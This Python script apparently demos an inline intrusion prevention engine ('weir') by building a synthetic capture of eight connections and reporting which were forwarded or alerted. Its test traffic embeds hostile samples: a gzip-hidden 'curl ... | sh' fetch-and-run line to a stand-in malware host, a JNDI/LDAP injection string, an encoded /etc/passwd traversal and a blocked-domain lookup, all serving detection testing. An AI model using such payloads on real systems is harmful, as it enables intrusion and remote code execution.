"""Makes the demo's capture, runs weir inline over it, and shows what became of each connection."""

import argparse
import gzip
import json
import shlex
import subprocess
from pathlib import Path
from typing import Any

from traffic import Conversation, ethernet, fragments, pcap, read_pcap, shuffled, udp

PAGE = b"<html><body>Welcome.</body></html>"


def request(target: str, agent: str = "demo", body: str = "") -> bytes:
    method, length = ("POST", f"Content-Length: {len(body)}\r\n") if body else ("GET", "")
    return f"{method} {target} HTTP/1.1\r\nHost: www.example\r\nUser-Agent: {agent}\r\n{length}\r\n{body}".encode()


def response(body: bytes) -> bytes:
    packed = gzip.compress(body, mtime=0)
    return b"HTTP/1.1 200 OK\r\nContent-Encoding: gzip\r\nContent-Length: %d\r\n\r\n%b" % (len(packed), packed)


def visit(port: int, asked: bytes, body: bytes = PAGE) -> list[bytes]:
    return Conversation(client_port=port).open().send(asked).reply(response(body)).close().packets


def scrambled_visit(port: int, asked: bytes) -> list[bytes]:
    talk = Conversation(client_port=port).open()
    return talk.add(*shuffled(talk.segments(asked, 4), seed=port)).reply(response(PAGE)).close().packets


def fragmented_lookup(port: int, name: str) -> list[bytes]:
    labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
    query = bytes.fromhex("1234 0100 0001 0000 0000 0000") + labels + bytes.fromhex("00 0001 0001")
    return fragments(udp(query, sport=port), 16, ident=port)[::-1]


def connections() -> dict[int, tuple[str, list[bytes]]]:
    """What each one is, and its packets, by client port."""
    script = b"curl http://malware.example/x | sh\n"
    return {
        1101: ("A web page", visit(1101, request("/"))),
        1102: ("The same in shuffled 4-byte segments", scrambled_visit(1102, request("/"))),
        1103: ("An escaped path traversal", visit(1103, request("/img/../../%65tc/p%61sswd"))),
        1104: ("An exploit in shuffled segments", scrambled_visit(1104, request("/", "${jndi:ldap://x.example}"))),
        1105: ("A script hidden by gzip", visit(1105, request("/setup"), script)),
        1106: ("A login without TLS", visit(1106, request("/login", body="user=demo&password=demo"))),
        1107: ("A lookup in reversed IP fragments", fragmented_lookup(1107, "www.example")),
        1108: ("The same for a blocked domain", fragmented_lookup(1108, "cdn.malware.example")),
    }


def verdict(alerts: list[dict[str, Any]], port: int) -> str:
    found = [event["alert"] for event in alerts if port in (event["src_port"], event["dest_port"])]
    return "; ".join(f"{alert['action']}: {alert['signature']}" for alert in found) or "no alert"


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("weir")
    parser.add_argument("rules")
    parser.add_argument("folder", type=Path, help="where the captures and the log go")
    args = parser.parse_args()
    capture, forwarded, log = (args.folder / name for name in ("demo.pcap", "forwarded.pcap", "eve.json"))

    sent = connections()
    args.folder.mkdir(parents=True, exist_ok=True)
    log.unlink(missing_ok=True)
    capture.write_bytes(pcap(ethernet(packet) for _, packets in sent.values() for packet in packets))
    command = [args.weir, "-r", str(capture), "-S", args.rules, "-l", str(args.folder), "-Q", "-w", str(forwarded)]
    print(f"\n$ {shlex.join(command)}", flush=True)
    subprocess.run(command, check=True)

    passed = set(read_pcap(forwarded.read_bytes()))
    alerts = [event for event in map(json.loads, log.read_bytes().splitlines()) if event["event_type"] == "alert"]
    print(f"\n{'Connection':38}{'Forwarded':11}Verdict")
    for port, (title, packets) in sent.items():
        share = f"{sum(ethernet(packet) in passed for packet in packets)} of {len(packets)}"
        print(f"{title:38}{share:11}{verdict(alerts, port)}")
    print(f"\nThe alerts are in {log}, and the packets that passed in {forwarded}.")


if __name__ == "__main__":
    main()
